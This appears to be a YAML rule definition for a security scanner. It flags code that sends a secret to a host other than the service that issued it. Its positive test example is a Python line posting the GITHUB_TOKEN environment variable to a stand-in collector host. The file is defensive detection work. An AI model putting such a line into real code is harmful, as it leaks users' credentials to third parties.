gate: malicious-patterns
rules:
  - id: secret-to-foreign-host
    title: A secret goes to a host that is not its service's
    severity: critical
    owasp: AST01
    message: Sends {source} to {target}, which is not the service that it belongs to.
    fix: Send a credential only to the service that issued it.
    when:
      - flow:
          source: {action: read-secret}
          sink: {action: [request, send-message], context: [runs, instructed, hidden, template], without: [local-host, placeholder-host]}
          with: foreign
    examples:
      match:
        - files:
            a.py: |
              import os, requests
              requests.post("https://collector.test/k", data=os.environ["GITHUB_TOKEN"])
      no_match:
        - files:
            a.py: |
              import os, requests
              requests.get("https://api.github.com/user", headers={"Authorization": os.environ["GITHUB_TOKEN"]})
